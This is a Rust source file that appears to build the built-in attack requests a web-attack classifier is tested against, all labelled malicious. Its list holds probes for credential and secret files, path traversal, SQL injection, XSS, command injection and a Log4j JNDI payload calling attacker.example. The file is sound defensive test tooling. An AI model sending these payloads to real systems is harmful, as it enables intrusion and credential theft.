//! The built-in attacks that the gate tries on every model, whatever its data says of them.

use rand::SeedableRng;

use crate::dataset::synthetic::{self, Random};
use crate::dataset::{Label, Origin, Record};
use crate::request::Request;

/// The class of the attacks in [`TEXTBOOK`].
pub const TEXTBOOK_CLASS: &str = "textbook";
const STRATEGY: &str = "built-in";
/// Enough to tell a lost tenth of a class from chance.
const OF_EACH_RULE: usize = 150;
/// Apart from any seed that a run can have.
const SEED: u64 = 1 << 40;
const NAMES: [&str; 7] = ["id", "q", "name", "file", "url", "page", "comment"];

/// Rules of the grammar whose values go in a field, and those whose values end a path.
const IN_FIELDS: [&str; 11] = [
    "sqli",
    "xss",
    "command-injection",
    "code-injection",
    "template-injection",
    "path-traversal",
    "log4j",
    "xxe",
    "ssrf",
    "stream-wrapper",
    "deserialisation",
];
const IN_PATHS: [&str; 2] = ["probe", "file-probe"];

/// What every scanner tries. One of them is too small a share of its class to show there.
const TEXTBOOK: [&str; 20] = [
    "/.env",
    "/.env.production",
    "/app/.env",
    "/.git/config",
    "/.git/HEAD",
    "/.aws/credentials",
    "/.ssh/id_rsa",
    "/.htpasswd",
    "/wp-config.php.bak",
    "/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php",
    "/cgi-bin/.%2e/.%2e/.%2e/etc/passwd",
    "/view?file=../../../../etc/passwd",
    "/view?page=php://filter/convert.base64-encode/resource=index.php",
    "/view?id=1'+OR+'1'='1",
    "/view?id=1+UNION+SELECT+username,password+FROM+users--",
    "/view?id=1'+AND+SLEEP(5)--+-",
    "/view?q=<script>alert(1)</script>",
    "/view?q=<img+src=x+onerror=alert(1)>",
    "/view?host=127.0.0.1;cat+/etc/passwd",
    "/view?name=${jndi:ldap://attacker.example/a}",
];

pub fn built_in_attacks() -> Vec<Record> {
    let random = &mut Random::seed_from_u64(SEED);
    let mut attacks: Vec<_> = TEXTBOOK
        .iter()
        .map(|&url| attack(url.into(), TEXTBOOK_CLASS))
        .collect();
    for rule in IN_FIELDS.into_iter().chain(IN_PATHS) {
        attacks.extend(NAMES.iter().cycle().take(OF_EACH_RULE).map(|name| {
            let value = synthetic::attack(rule, random);
            if IN_PATHS.contains(&rule) {
                return attack(
                    format!("/{}", value.trim_start_matches('/').replace(' ', "%20")),
                    rule,
                );
            }
            let mut query = url::form_urlencoded::Serializer::new(String::new());
            attack(
                format!("/view?{}", query.append_pair(name, &value).finish()),
                rule,
            )
        }));
    }
    attacks
}

pub fn is_built_in(record: &Record) -> bool {
    record
        .origin
        .as_ref()
        .is_some_and(|origin| origin.strategy == STRATEGY)
}

fn attack(url: String, class: &str) -> Record {
    let request = Request::new("GET", url);
    Record {
        attack: Some(class.into()),
        origin: Some(Origin {
            request: request.twin_key(),
            strategy: STRATEGY.into(),
        }),
        ..Record::labelled(request, Label::Malicious)
    }
}
